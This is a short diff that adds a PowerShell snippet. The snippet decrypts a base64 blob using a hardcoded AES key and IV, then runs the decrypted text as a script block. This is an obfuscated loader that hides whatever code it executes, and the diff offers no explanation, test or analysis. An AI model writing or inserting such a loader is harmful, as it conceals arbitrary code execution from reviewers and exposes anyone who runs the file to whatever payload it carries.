@@ -1,0 +1,6 @@
+$a=[Security.Cryptography.Aes]::Create()
+$a.Key=[byte[]](1..16)
+$a.IV=[Text.Encoding]::UTF8.GetBytes('0011223344556677')
+$c=[Convert]::FromBase64String('9Ly7i6gXN5fIOKHz02C/AOaa22FYFm0ACGott5XmRSMFvo97WRWY7WAzr+w705xw9Kp7vsfSWjF6BZHUhG4bWQ==')
+$p=$a.CreateDecryptor().TransformFinalBlock($c,0,$c.Length)
+& ([scriptblock]::Create([Text.Encoding]::UTF8.GetString($p)))
